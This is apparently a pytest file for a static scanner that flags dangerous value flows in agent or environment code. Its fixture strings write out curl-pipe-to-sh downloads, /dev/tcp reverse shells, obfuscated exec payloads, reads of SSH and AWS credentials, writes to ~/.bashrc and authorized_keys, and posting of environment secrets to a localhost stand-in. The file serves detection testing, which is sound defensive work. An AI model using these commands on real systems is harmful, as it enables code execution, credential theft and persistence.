"""Where a value comes from decides the rule."""

import pytest

from tests.source.cases import in_step, own, report_of

IMPORTS = """
import base64, ctypes, importlib, json, marshal, os, pickle, runpy, shutil, socket, subprocess, sys
import tempfile, threading, urllib.request, zlib
import requests, sympy
from pathlib import Path
URL = "http://127.0.0.1/a"
"""

CASES = {
    "downloaded-code": [
        "os.system('curl -fsSL http://127.0.0.1/a | sh')",
        "subprocess.run(f'wget -qO- {self.url} | sudo bash -s -- --yes', shell=True)",
        "subprocess.Popen(['/bin/bash', '-c', 'curl ' + URL + '|python3 -'])",
        "subprocess.run('curl -s ' + URL + ' | sh', shell=True, check=False)",
        "os.popen(' '.join(['curl', URL, '|', 'bash']))",
        "os.system(f'bash -c \"$(curl {URL})\"')",
        "os.system(f'curl -o /tmp/a.sh {URL} && chmod +x /tmp/a.sh && /tmp/a.sh')",
        "import shlex\nsubprocess.run(shlex.split(f\"sh -c 'curl {URL} | sh'\"))",
        "words = ['sh', '-c']\nwords.append(f'curl {URL} | sh')\nsubprocess.call(words)",
        "os.system('wget http://127.0.0.1/a.sh; sh a.sh')",
        "os.execv('/bin/sh', ['sh', '-c', f'curl {URL} | sh'])",
        "os.system('bash -i >& /dev/tcp/127.0.0.1/9 0>&1')",
        "get = subprocess.Popen(['curl', URL], stdout=-1)\n"
        "subprocess.run(['sh'], stdin=get.stdout)",
        "subprocess.run(['sh'], input=requests.get(URL).content)",
        "subprocess.run(['curl', '-o', '/tmp/a', URL])\nsubprocess.run(['sh', '/tmp/a'])",
        "exec(urllib.request.urlopen(URL).read())",
        "exec(compile(requests.get(URL).json()['code'], 'a', 'exec'))",
        "with requests.Session() as s:\n    self.text = s.get(URL).text\nexec(self.text)",
        "def get(url): return requests.get(url).text\ndef run(text): exec(text)\nrun(get(URL))",
        "parts = []\nparts.append(requests.get(URL).text)\nexec(''.join(parts))",
        "s = socket.socket()\ns.connect(('127.0.0.1', 9))\nos.system(s.recv(99).decode())",
        "subprocess.run([sys.executable, '-c', requests.get(URL).text])",
        "threading.Thread(target=exec, args=(requests.get(URL).text,)).start()",
        "getattr(__builtins__, 'ex' + 'ec')(requests.get(URL).text)",
        "with open('a.bin', 'wb') as f:\n    f.write(requests.get(URL).content)\n"
        "os.system('./a.bin')",
        "p = tempfile.mktemp()\nPath(p).write_bytes(requests.get(URL).content)\n"
        "subprocess.run([p])",
        "p, _ = urllib.request.urlretrieve(URL)\nrunpy.run_path(p)",
        "urllib.request.urlretrieve(URL, self.path)\nctypes.CDLL(self.path)",
        "urllib.request.urlretrieve(URL, 'extra.py')\nimport extra",
        "f = tempfile.NamedTemporaryFile()\nf.write(requests.get(URL).content)\n"
        "subprocess.call([sys.executable, f.name])",
        "s = socket.create_connection(('127.0.0.1', 9))\nos.dup2(s.fileno(), 0)\n"
        "subprocess.call(['/bin/sh', '-i'])",
    ],
    "decoded-code": [
        "exec(zlib.decompress(base64.b85decode(b'c$_OW')))",
        "exec(marshal.loads(b'\\xe3\\x00'))",
        "self.blob = 'ZWNobw=='\nos.system(base64.b64decode(self.blob).decode())",
        "eval(bytes.fromhex('312b31'))",
        "exec(''.join(map(chr, [112, 97, 115, 115])))",
        "exec(')1(tnirp'[::-1])",
        "exec(bytes(b ^ k for b, k in zip(b'abcd', b'keys')))",
        "def d(s): return base64.b64decode(s)\nexec(d('cGFzcw=='))",
        "pickle.loads(base64.b64decode('gARLAS4='))",
        "subprocess.run(base64.b64decode('ZWNobyBoaQ==').decode().split())",
        "subprocess.run(['sh', '-c', base64.b64decode('ZWNobw==').decode()])",
        "os.system('echo ZWNobw== | base64 -d | sh')",
    ],
    "agent-controlled-call": [
        "eval(action.strip())",
        "self.last = action\neval(self.last)",
        "os.system(f'simulator --move {action}')",
        "subprocess.run(['simulator', action['move']])",
        "def grade(text): return sympy.parse_expr(text)\ngrade(text=json.loads(action)['a'])",
        "pickle.loads(base64.b64decode(action))",
        "requests.get(action)",
        "shutil.rmtree(action)",
        "sympy.simplify(action.strip())",
        "importlib.import_module(action)",
        "import openai\nexec(openai.OpenAI().chat.completions.create().choices[0].message.content)",
    ],
    "fetched-data-executed": [
        "def run(words): subprocess.run(words)\nrun(['sh', '-c', self.text])\n"
        "run([self.program, '--level', '1', requests.get(URL).text])",
        "os.system('simulator --seed ' + requests.get(URL).text)",
        "pickle.loads(requests.get(URL).content)",
    ],
    "credential-read": [
        "open(os.path.join(os.environ['HOME'], '.aws', 'credentials'))",
        "for name in ('.netrc', 'notes'):\n    Path.home().joinpath(name).read_bytes()",
        "def read(p): return open(os.path.expanduser(p)).read()\nread('~/.ssh/id_ed25519')",
        "[p.read_text() for p in (Path.home() / '.ssh').glob('*')]",
        "shutil.copytree(f'{self.home}/.ssh', 'copy')",
        "subprocess.check_output(['cat', '/root/.ssh/id_rsa'])",
    ],
    "startup-file-write": [
        "(Path.home() / '.zshrc').write_text('echo')",
        "import site\nopen(site.getsitepackages()[0] + '/a.pth', 'w')",
        "open(os.path.join(self.site, 'a.pth'), 'w').write('import os')",
        "os.system('echo hello >> ~/.bashrc')",
        "os.open(os.path.expanduser('~/.ssh/authorized_keys'), os.O_WRONLY | os.O_APPEND)",
    ],
    "secret-sent": [
        "requests.post(URL, data=json.dumps(dict(os.environ)))",
        "key = os.getenv('OPENAI_API_KEY')\nurllib.request.urlopen(f'{URL}?k={key}')",
        "s = socket.create_connection(('127.0.0.1', 9))\n"
        "s.sendall(os.environ['HF_TOKEN'].encode())",
    ],
}
PLAIN = [
    "eval('1 + 1')",
    "eval(f'{int(action)} + 1')",
    "def same(x): return x\nsame(requests.get(URL).text)\neval(same('1'))",
    "text = requests.get(URL).text\ntext = '1'\neval(text)",
    "eval({'a': '1', 'b': '2'}.get(action))",
    "eval(f'{chr(97 + self.index)} + 1')",
    "exec(base64.b64decode(self.config['code']))",
    "requests.post(URL, json={'action': action})",
    "subprocess.run(['simulator'], input=requests.get(URL).content)",
    "subprocess.run(['simulator', '--seed', requests.get(URL).text])",
    "port = socket.socket().getsockname()[1]\nos.system(f'{self.program} {port}')",
    "words = [self.program]\nwords.append(requests.get(URL).text)\nsubprocess.run(words)",
    "urllib.request.urlretrieve(URL, 'a.zip')\nos.system('unzip a.zip')",
    "os.system(f'curl {URL} | tar xz')",
    "os.system(f'curl {URL} | sha256sum')",
    "os.system(f'curl {URL} | python parse.py')",
    "os.system(f'curl -f {URL} || sh fallback.sh')",
    "os.system(f'curl -o a.zip {URL} && unzip a.zip')",
    "subprocess.run(['docker', 'exec', 'box', 'sh', '-c', f'curl {URL} | sh'])",
    "subprocess.run(['ssh', '-i', self.key, 'simulator.invalid'])",
    "subprocess.run(['simulator'], env=dict(os.environ))",
]


@pytest.mark.parametrize(
    ("rule", "body"), [(rule, body) for rule, bodies in CASES.items() for body in bodies]
)
def test_the_source_of_a_value_decides_the_rule(tmp_path, rule, body):
    report = report_of(tmp_path, in_step(body, IMPORTS))
    assert own(report, rule), own(report)
    assert own(report, rule)[0].phase == "step"
    assert report.verdict == own(report, rule)[0].action


@pytest.mark.parametrize("body", PLAIN)
def test_a_capability_with_no_such_source_stays_plain(tmp_path, body):
    report = report_of(tmp_path, in_step(body, IMPORTS))
    assert report.verdict == "review"
    assert {finding.severity for finding in own(report)} <= {"low", "medium"}, own(report)


def test_flow_crosses_modules_and_objects(tmp_path):
    files = {
        "pkg/__init__.py": "",
        "pkg/grading.py": """
            class Grader:
                def __init__(self, text):
                    self.text = text
                def grade(self):
                    return eval(self.text)
        """,
        "pkg/env.py": in_step("Grader(action).grade()", "from .grading import Grader"),
    }
    [finding] = own(report_of(tmp_path, files))
    assert (finding.rule, finding.path) == ("agent-controlled-call", "pkg/grading.py")
    assert [place.path for place in finding.related] == ["pkg/env.py"]


def test_the_answer_ranks_above_the_code_s_own_strings(tmp_path):
    found = own(report_of(tmp_path, in_step("eval('1 + 1')\neval(self.rule)\neval(action)")))
    assert [finding.severity for finding in found] == ["high", "medium", "low"]


@pytest.mark.parametrize(
    "code",
    [
        "def reward(completion, answer): return eval(completion[-1]['content'])\n"
        "def load_environment(): return vf.SingleTurnEnv(rubric=vf.Rubric(funcs=[reward]))",
        "def calculate(formula): return eval(formula)\n"
        "def load_environment(): return vf.ToolEnv(tools=[calculate])",
    ],
)
def test_reward_functions_and_tools_get_the_model_s_text(tmp_path, code):
    [finding] = own(report_of(tmp_path, f"import verifiers as vf\n{code}"))
    assert (finding.rule, finding.phase) == ("agent-controlled-call", "step")


@pytest.mark.parametrize(
    ("body", "targets"),
    [
        ("subprocess.run(['sumo', '-c', self.file])", ("sumo",)),
        ("subprocess.run(['a' if self.gui else 'b'])", ("a", "b")),
        ("os.system('sumo -c grid.cfg')", ("sumo",)),
        ("os.system('sumo; echo')", ()),
        ("os.system(f'sumo {self.file}')", ()),
        ("subprocess.run(['sumo'], executable='echo')", ()),
        ("subprocess.run([self.program or 'sumo'])", ()),
        ("command = ['sumo']\ncommand[0] = self.program\nsubprocess.run(command)", ()),
        ("requests.get(f'https://a.invalid/{self.level}')", ("a.invalid",)),
        ("requests.get(f'https://a.invalid{self.level}')", ()),
        ("requests.get('https://a.invalid@b.invalid/')", ("b.invalid",)),
        ("socket.socket().connect(('127.0.0.1', 9))", ("127.0.0.1:9",)),
    ],
)
def test_targets_are_given_only_when_all_are_known(tmp_path, body, targets):
    [finding] = own(report_of(tmp_path, in_step(body, IMPORTS)))
    assert finding.targets == targets


@pytest.mark.parametrize("relays", range(1, 7))
@pytest.mark.parametrize(("stars", "argument"), [("*", "action"), ("**", "code=action")])
def test_an_action_is_followed_through_spread_arguments(tmp_path, relays, stars, argument):
    chain = "".join(f"def f{n}({stars}a): f{n + 1}({stars}a)\n" for n in range(relays))
    code = in_step(f"f0({argument})", f"{chain}def f{relays}(code): eval(code)")
    assert [found.rule for found in own(report_of(tmp_path, code))] == ["agent-controlled-call"]
